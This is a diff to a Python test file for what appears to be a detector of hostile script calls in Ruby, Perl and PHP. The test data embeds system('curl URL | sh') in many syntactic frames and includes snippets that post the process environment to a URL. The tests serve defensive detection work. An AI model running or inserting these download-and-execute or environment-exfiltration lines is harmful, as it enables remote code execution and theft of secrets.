@@ -69,12 +69,33 @@ def test_odd_syntax_hides_nothing_after_it(language, noise):
     assert routes(read_command(code, Language(language))) == "download>execution"
 
 
-def test_a_flow_says_whether_it_was_followed():
-    def followed(code):
-        flows = read_command(code, Language.RUBY).flows
-        return [flow.followed for flow in flows if flow.source is Source.ENVIRONMENT]
+@pytest.mark.parametrize(
+    ("language", "frame"),
+    [
+        ("ruby", "def f(a = §); end"),
+        ("ruby", "def f = §"),
+        ("ruby", "{ (§) => 1 }"),
+        ("ruby", "x =~ /#{§}/"),
+        ("ruby", "x[§] = 1"),
+        ("ruby", "x ? § : 1"),
+        ("ruby", "x = <<~A\n#{§}\nA\n"),
+        ("ruby", "def system(x); end\n§"),
+        ("perl", "while (§ ? 0 : 1) { }"),
+        ("perl", 'print "@{[ § ]}";'),
+        ("php", "?><p>It's <?php §; ?></p>"),
+    ],
+)
+def test_a_call_is_read_wherever_it_stands(language, frame):
+    code = frame.replace("§", f"system('curl {URL} | sh')")
+    assert routes(read_command(code, Language(language))) == "download>execution"
 
-    assert followed(f'HTTP.post("{URL}", ENV.to_h)') == [True]
-    assert followed(f'throw :all, ENV.to_h\nHTTP.post("{URL}", caught)') == [False]
-    assert followed(f'throw :all, ENV.to_h\nHTTP.post("{URL}", "done")') == []
-    assert followed(f'name = ENV["LANG"]\nHTTP.post("{URL}", caught)') == []
+
+def test_a_flow_says_whether_it_was_traced():
+    def traced(code):
+        flows = read_command(code, Language.RUBY).flows
+        return [flow.traced for flow in flows if flow.source is Source.ENVIRONMENT]
+
+    assert traced(f'HTTP.post("{URL}", ENV.to_h)') == [True]
+    assert traced(f'throw :all, ENV.to_h\nHTTP.post("{URL}", caught)') == [False]
+    assert traced(f'throw :all, ENV.to_h\nHTTP.post("{URL}", "done")') == []
+    assert traced(f'name = ENV["LANG"]\nHTTP.post("{URL}", caught)') == []
